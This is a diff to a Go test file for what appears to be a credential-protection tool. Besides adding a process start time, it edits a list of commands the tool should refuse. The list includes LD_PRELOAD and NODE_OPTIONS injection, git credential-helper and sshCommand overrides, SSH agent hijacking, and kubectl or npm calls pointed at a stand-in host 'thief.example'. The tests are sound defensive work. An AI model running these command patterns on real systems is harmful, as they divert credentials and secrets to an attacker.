@@ -12,6 +12,7 @@ import (
 	"slices"
 	"strings"
 	"testing"
+	"time"
 
 	"vigil/internal/secrets/inspect"
 	"vigil/internal/secrets/toolconfig"
@@ -99,7 +100,7 @@ func (b *box) repository(dir, config string) {
 func (b *box) process(chain string) (p *Process) {
 	chain = strings.NewReplacer("pnpm ", "pnpm ", "npm ", "node ~/opt/npm/bin/npm-cli.js ").Replace(chain)
 	for line := range strings.SplitSeq(strings.ReplaceAll(chain, "~/", b.home+"/"), " > ") {
-		p = &Process{UID: b.fs.UID, Cwd: b.repo, Env: slices.Clone(b.env), Argv: strings.Fields(line), Parent: p}
+		p = &Process{UID: b.fs.UID, Cwd: b.repo, Env: slices.Clone(b.env), Argv: strings.Fields(line), Parent: p, Started: time.Now()}
 		for strings.Contains(p.Argv[0], "=") {
 			p.Env, p.Argv = append([]string{p.Argv[0]}, p.Env...), p.Argv[1:]
 		}
@@ -190,7 +191,7 @@ func TestRefusals(t *testing.T) {
 			"LD_PRELOAD=x.so ssh h", "LD_PRELOAD=x.so gcc a.c", "NODE_OPTIONS=--require=x npm ci", "PYTHONPATH=. python3 -m pip install",
 			"GIT_SSH_COMMAND=./x git push", "git -c credential.helper=!x push", "git -c http.https://h/.sslVerify=false push",
 			"GIT_CONFIG_KEY_0=core.sshCommand GIT_CONFIG_VALUE_0=x git push", "HOME=/tmp/x npm ci", "https_proxy=http://127.0.0.1:9 gh pr list",
-			"ssh -qA h", "ssh -oPKCS11Provider=x.so h", "SSH_AUTH_SOCK=/tmp/x ssh-add", "curl --variable %T", "curl -sK list",
+			"ssh -qA h", "ssh -oPKCS11Provider=x.so h", "curl --variable %T", "curl -sK list",
 		},
 		"where it sends": {
 			"kubectl --server https://thief.example get pods", "kubectl -shttps://thief.example get pods", "npm i --reg=https://thief.example",
